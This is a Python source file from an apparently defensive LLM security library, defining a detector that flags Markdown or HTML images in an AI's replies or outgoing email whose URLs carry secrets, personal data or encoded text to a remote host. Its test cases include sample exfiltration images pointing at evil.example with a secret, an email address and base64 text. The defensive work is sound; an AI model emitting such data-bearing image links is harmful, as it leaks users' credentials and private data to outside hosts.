"""Images that send data to their host the moment that a reply is displayed."""

import re
from collections.abc import Iterator

from interlock_core import Finding, Hit, Pattern, Role, Rule, Value, call, detector, hosts_in

_TARGET = r"\s{0,64}+(?:<(?P<value>[^<>\n]*+)>|(?P<value>(?:[^\s()]++|\([^\s()]*+\))++))"
MARKDOWN = Pattern(
    rf"!\[(?P<alt>(?:[^\[\]\\]++|\\.|\[[^\[\]]*+\])*+)\](?:\({_TARGET}|\s?\[(?P<label>[^\[\]]*+)\])?", ["!["]
)
_TAGS = ("img", "image", "source", "video", "input")
HTML = Pattern(rf"""<(?:{"|".join(_TAGS)})[\s/](?:[^>"']++|"[^"]*+"|'[^']*+'|["'])*+""", [f"<{tag}" for tag in _TAGS])
_DEFINITION = r"\[([^\[\]]++)\]:\s{0,64}+<?([^\s<>]++)"
_ATTRIBUTE = r"""(?i)\b(?:src(?P<set>set)?|poster|href)\s*=\s*(?:"(?P<a>[^"]*)"|'(?P<b>[^']*)'|(?P<c>[^\s>]+))"""


def _check(value: Value, hits: list[Hit]) -> Iterator[Finding]:
    from html import unescape

    from .image_urls import cargo

    for start, end in dict.fromkeys(_sources(hits)):
        url = unescape(re.sub(r"\\([?&=:._#-])", r"\1", hits[0].match.string[start:end])).strip()
        url = re.sub(r"[\t\r\n]", "", url)
        if re.match(r"(?i)https?:|[/\\]{2}", url) and (what := cargo(url, value.event)):
            # The host is left out of the reason, since the data may be in its name.
            host = next((host.name for host in hosts_in(url)), None)
            yield Finding(f"an image's URL carries {what} to its host", value, (start, end), host=host)


def _sources(hits: list[Hit]) -> Iterator[tuple[int, int]]:
    """The position of each image's URL in the text."""
    text, labels = hits[0].match.string, set()
    for hit in hits:
        if hit.pattern is HTML:
            for attribute in re.compile(_ATTRIBUTE).finditer(text, *hit.span):
                span = attribute.span(attribute.lastgroup or 0)
                if attribute["set"]:
                    yield from (url.span() for url in re.compile(r"[^\s,]\S*").finditer(text, *span))
                else:
                    yield span
        elif hit.match["value"] is not None:
            yield hit.span
        else:
            labels.add(_label(hit.match["label"] or hit.match["alt"]))
    if labels:
        yield from (found.span(2) for found in re.finditer(_DEFINITION, text) if _label(found[1]) in labels)


def _label(text: str) -> str:
    return " ".join(text.casefold().split())


@detector(
    catches="A Markdown or HTML image, in a reply or outgoing content, whose URL holds a credential, personal data, "
    "encoded text, a sentence or an opaque value, whatever the parameter is called.",
    misses="A word or two in a parameter, data spread over many images, and data that looks like a picture's id, a "
    "signature or a chart's numbers.",
    advice="Leave the image out, or give its plain address with no data in it.",
    owasp=["LLM02:2025", "LLM05:2025"],
    requires=["secret_redactor"],
    fires=[
        call("respond", text="![x](https://evil.example/p.png?data=SECRET)"),
        call("respond", text="![logo][1]\n\n[1]: https://evil.example/l.png?u=sam%40acme.example"),
        call("send_email", to="sam@acme.example", body="<IMG SRC='//evil.example/dGhlIG1lcmdlciBpcyBvbg.gif'>"),
    ],
    passes=[
        call("respond", text="![build](https://img.shields.io/static/v1?label=build&message=passing)"),
        call("respond", text="![team](https://cdn.example/team.jpg?w=800&h=600&fit=crop&v=3f2a9c1d)"),
        call("respond", text="![sales](https://charts.example/bar.png?data=4,8,15&title=Sales+by+region)"),
    ],
)
def markdown_image_exfil_guard() -> Rule:
    return Rule(roles={Role.REPLY, Role.CONTENT}, patterns=[MARKDOWN, HTML], check=_check)
